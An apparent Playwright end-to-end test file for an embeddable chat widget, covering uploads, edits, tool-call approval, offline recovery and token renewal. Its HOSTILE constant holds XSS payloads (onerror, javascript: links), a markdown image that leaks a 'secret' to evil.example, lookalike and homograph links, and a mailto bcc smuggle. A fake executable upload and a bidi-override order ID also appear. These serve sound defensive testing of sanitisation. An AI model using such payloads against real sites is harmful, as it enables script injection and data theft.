"""<relay-chat> in a customer's page, as its end users meet it."""

import pytest
from django.utils import timezone
from playwright.sync_api import expect

from tests.support.files import image
from tests.support.host_page import HostPage
from tests.support.policies import CONFIRM, refund_tool
from tests.support.scripts import script, use, words
from tests.support.waiting import until

pytestmark = pytest.mark.once

PHONE = {"viewport": {"width": 360, "height": 700}, "has_touch": True, "is_mobile": True}
HOSTILE = """# Offer

<img src=x onerror=alert(1)> <b>raw</b> ![chart](https://evil.example/c.png?secret=1)
[run](javascript:alert(1)) [data](data:text/html,x) [near](/account/delete)
[https://bank.example](https://evil.example/) <https://bank.example@evil.example>
<https://b\u0430nk.example> and <https://fine.example/a> [late][def] www.fine.example
[write](mailto:help@bank.example?%42cc=x@evil.example) [](https://evil.example/empty)

1. one

2. two

```html
<script>alert(1)</script>

more
```

| a | b |
|---|--:|
| 1 | 2 |

[def]: https://late.example
"""
GIVE_FILE = """(node, type) => {
  const files = new DataTransfer();
  files.items.add(new File(["Total: 42"], `${type}.txt`));
  const options = { bubbles: true, cancelable: true, clipboardData: files, dataTransfer: files };
  node.dispatchEvent(new (type === "paste" ? ClipboardEvent : DragEvent)(type, options));
}"""
# What React does at each render of an element whose properties are written inline.
RENDER = """(chat) => {
  chat.getToken = () => fetch("/token", { method: "POST" });
  chat.texts = { ...chat.texts };
}"""
FROM_END = "(node) => node.scrollHeight - node.scrollTop - node.clientHeight"


@pytest.fixture
def host(tenant):
    with HostPage(tenant) as running:
        yield running


def open_chat(new_page, host, **options):
    page = new_page(host=host.url, permissions=["clipboard-read", "clipboard-write"], **options)
    page.goto(host.url)
    expect(page.get_by_text("Welcome to the shop")).to_be_visible()
    return page


def button(page, name):
    return page.get_by_role("button", name=name, exact=True).last


def field(page):
    return page.get_by_label("Message", exact=True)


def say(page, prompt):
    field(page).fill(prompt)
    button(page, "Send").click()


def test_a_conversation_with_files_edits_feedback_and_past_chats(
    tenant, host, new_page, violations
):
    page = open_chat(new_page, host)
    answer, bubbles = page.locator(".markdown").last, page.locator(".bubble")

    page.locator("[type=file]").set_input_files(
        [
            {"name": "photo.png", "mimeType": "image/png", "buffer": image()},
            {"name": "virus.exe", "mimeType": "image/png", "buffer": b"MZ\0\0\x90"},
        ]
    )
    for how in ("paste", "drop"):
        field(page).evaluate(GIVE_FILE, how)
    hostile = script({"text": HOSTILE, "delay_ms": 5})
    # The escape keeps the stand-in from finding a second script in the prompt.
    field(page).fill(hostile.replace("javascript", r"javas\u0063ript"))
    field(page).dispatch_event("keydown", {"key": "Enter", "isComposing": True})
    expect(page.locator(".refused")).to_contain_text("virus.exe")
    expect(page.locator("progress")).to_have_count(0)
    expect(page.get_by_text("Remove the files that")).to_have_count(0)
    field(page).press("Enter")
    expect(page.get_by_text("Remove the files that")).to_be_visible()
    button(page, "Remove virus.exe").click()
    button(page, "Send").dblclick()

    button(page, "Bad answer").click()
    page.get_by_label("Tell us more").fill("Too pushy")
    page.keyboard.press("Enter")
    expect(page.locator(".note", has_text="Thank you")).to_be_visible()
    [run] = tenant.chat.list("/v1/runs")
    assert (run["status"], run["feedback"]["comment"]) == ("done", "Too pushy")
    assert answer.get_by_role("link").all_text_contents() == [
        "Image: chart evil.example",
        "https://bank.example evil.example",
        "https://b\u0430nk.example xn--bnk-6cd.example",
        "https://fine.example/a",
        "late late.example",
        "www.fine.example",
    ]
    expect(answer).to_contain_text("<img src=x onerror=alert(1)> <b>raw</b>")
    expect(answer).to_have_css("font-size", "15px")
    expect(answer).to_have_css("text-transform", "none")
    button(page, "Copy").click()
    assert page.evaluate("navigator.clipboard.readText()") == HOSTILE
    assert violations(page) == []

    other_tab = page.context.new_page()
    other_tab.goto(host.url)
    other_tab.locator(".open").click()
    expect(other_tab.locator(".markdown")).to_have_js_property("innerHTML", answer.inner_html())
    expect(other_tab.locator(".file")).to_have_text(["photo.png", "paste.txt", "drop.txt"])
    expect(button(other_tab, "Bad answer")).to_have_attribute("aria-pressed", "true")

    button(page, "Edit").click()
    button(page, "Remove drop.txt").click()
    page.get_by_label("Your new wording").fill(edited := script({"text": "Better."}))
    page.keyboard.press("Enter")
    button(page, "Regenerate").dblclick()
    until(lambda: tenant.row.runs.filter(status="done").count() == 3, "the new answer")
    for each in (page, other_tab):
        expect(each.locator(".bubble, .markdown")).to_have_text([edited, "Better."])
        expect(each.locator(".file")).to_have_text(["photo.png", "paste.txt"])
    assert "Offer" not in tenant.last_request() and tenant.last_request().blocks("image")

    page.locator(".open").focus()
    button(page, "Rename").click()
    page.keyboard.type("Invoices\n")
    expect(other_tab.locator(".title")).to_have_text("Invoices")
    button(page, "New chat").click()
    expect(bubbles).to_have_count(0)
    page.locator(".open").focus()
    for _ in ("ask", "agree"):
        button(page, "Delete").click()
    expect(other_tab.get_by_text("Welcome to the shop")).to_be_visible()
    assert tenant.chat.list("/v1/sessions") == [] and tenant.row.runs.count() == 3


def test_on_a_phone_calls_wait_for_the_user_the_staff_and_the_page(
    tenant, host, new_page, violations
):
    refund_tool(tenant, rules=[CONFIRM, {"when": "input.amount > 500", "then": "review"}])
    tenant.save("skills", name="helper", client_tools=[{"name": "open_page", "description": "Go."}])
    page = open_chat(new_page, host, color_scheme="dark", **PHONE)
    amount = 2**63 + 1  # A double cannot hold it.
    steps = use("refund", order_id="A\u202e1", amount=amount), use("open_page"), {"text": "Paid."}
    say(page, script(*steps))

    card = page.get_by_role("group", name="Shall I go ahead?")
    expect(card.locator("dt, dd")).to_have_text(["Order ID", "AU+202E1", "Amount", str(amount)])
    expect(page.get_by_role("status")).to_contain_text("Shall I go ahead? Refund.")
    assert violations(page) == []
    assert page.evaluate("document.documentElement.scrollWidth") == PHONE["viewport"]["width"]
    button(page, "Confirm").dblclick()
    expect(waiting := page.get_by_role("group", name="Waiting for our staff")).to_be_visible()
    page.reload()
    expect(waiting).to_be_visible()
    assert tenant.tool_calls() == []
    tenant.admin.approve(tenant.row.runs.get().pk)
    expect(page.get_by_role("status")).to_have_text("Paid.")
    assert tenant.tool_bodies() == [{"order_id": "A\u202e1", "amount": amount}]
    assert "open_page showed" in tenant.last_request().results[-1]

    say(page, script(use("refund", amount=60), {"text": "As you wish."}))
    button(page, "Decline").click()
    for _ in ("live", "reloaded"):
        expect(page.locator(".markdown")).to_have_text(["Paid.", "As you wish."])
        expect(page.locator(".status")).to_have_text(["Done", "Done", "Declined"])
        page.reload()
    assert page.evaluate("localStorage.toolCalls") == "1" and len(tenant.tool_calls()) == 1


def test_nothing_is_lost_or_repeated_when_things_break(tenant, host, new_page, new_gate):
    page = open_chat(new_page, host)
    answer, scroller = page.locator(".markdown").last, page.locator(".scroller")

    def lose_the_reply(route):
        headers = {"Idempotency-Key": route.request.headers["idempotency-key"]}
        headers["Authorization"] = route.request.headers["authorization"]
        path = route.request.url.removeprefix(tenant.url)
        tenant.chat.request(
            "POST", path, route.request.post_data_json, headers, stream=True
        ).close()
        route.abort()

    gate = new_gate()
    page.route("**/v1/sessions/*/messages", lose_the_reply, times=1)
    say(page, script({"words": 3000, "hold": gate.name, "hold_after": 2000}))
    expect(answer).to_have_text(words(2000))
    host.token_fields["ttl_s"] = 1
    page.reload()
    expect(answer).to_have_text(words(2000))
    host.token_fields["ttl_s"], tokens = 900, host.tokens
    page.wait_for_event("requestfinished", lambda request: request.url.endswith("/token"))
    assert host.tokens > tokens and scroller.evaluate(FROM_END) < 2
    scroller.evaluate("(node) => node.scrollTo(0, 100)")
    expect(button(page, "Go to the latest")).to_be_visible()
    gate.open()
    expect(button(page, "Regenerate")).to_be_attached()
    expect(answer).to_have_text(words(3000))
    assert scroller.evaluate("(node) => node.scrollTop") == 100
    assert tenant.row.runs.count() == 1

    say(page, script({"words": 4, "hold": new_gate().name, "hold_after": 2}))
    expect(answer).to_have_text(words(2))
    button(page, "Stop").click()
    expect(page.locator(".note", has_text="Stopped")).to_be_in_viewport()

    page.context.set_offline(True)
    say(page, "Keep this")
    expect(page.get_by_role("alert")).to_contain_text("Check your connection")
    expect(field(page)).to_have_value("Keep this")
    field(page).evaluate(GIVE_FILE, "drop")
    expect(page.locator(".refused")).to_be_visible()
    page.context.set_offline(False)
    expect(page.locator(".alert")).to_have_count(0)
    button(page, "Try again").click()
    expect(page.locator(".refused, progress")).to_have_count(0)
    tenant.save("apps", name="default", user_runs_per_minute=1)
    until(lambda: tenant.chat.send("Hi", user_id="ann").is_success, "the minute to be used up")
    button(page, "Send").click()
    expect(page.get_by_role("alert")).to_contain_text("Try again in")
    page.reload()
    expect(field(page)).to_have_value("Keep this")
    expect(page.locator(".composer .file")).to_have_text("drop.txt")
    expect(page.locator(".bubble")).to_have_count(2)


def test_a_chat_outlasts_renders_and_ends_with_its_user(tenant, host, new_page):
    refund_tool(tenant, rules=[CONFIRM])
    page = open_chat(new_page, host)
    chat, chats = page.locator("relay-chat"), page.locator(".open")

    for key in ("Tab", "Enter"):  # The first tab stop skips the list of chats.
        page.keyboard.press(key)
    page.keyboard.insert_text(script(use("refund", amount=60), {"text": "Over."}))
    page.keyboard.press("Enter")
    expect(button(page, "Confirm")).to_be_visible()
    with page.expect_response("**/token"):
        chat.evaluate(RENDER)
    expect(field(page)).to_be_focused()
    say(page, script({"text": "Meanwhile."}) + "\n." * 40)
    expect(page.get_by_role("status")).to_have_text("Meanwhile.")
    tenant.row.approvals.update(expires_at=timezone.now())
    button(page, "Confirm").evaluate("(node) => node.click()")  # This leaves it out of view.
    button(page, "Update on an earlier request").press("Enter")
    expect(page.locator(".status")).to_be_in_viewport()
    chat.evaluate("(chat) => chat.parentNode.append(chat)")
    expect(page.locator(".status")).to_have_text("Expired")

    button(page, "New chat").click()
    expect(page.get_by_text("Welcome to the shop")).to_be_visible()
    host.token_fields["user_id"] = "bob"
    chat.evaluate("(chat) => chat.renewToken()")
    say(page, "For Ann's eyes")
    expect(page.get_by_text("Your chats will appear here.")).to_be_visible()
    expect(field(page)).to_have_value("")
    host.token_fields["user_id"] = "ann"
    chat.evaluate(RENDER)
    expect(field(page)).to_have_value("For Ann's eyes")
    expect(chats).to_have_count(1)
    assert tenant.row.runs.count() == 2

    page.route("**/token", lambda route: route.fulfill(status=401))
    chat.evaluate("(chat) => chat.renewToken()")
    button(page, "Send").click()
    expect(chats).to_have_count(0)
    expect(page.get_by_role("alert")).to_contain_text("could not sign you in")
    page.unroute("**/token")
    button(page, "Try again").click()
    expect(chats).to_have_count(1)
    chat.evaluate("(chat) => { chat.getToken = null; }")
    expect(page.locator(".root")).to_have_count(0)
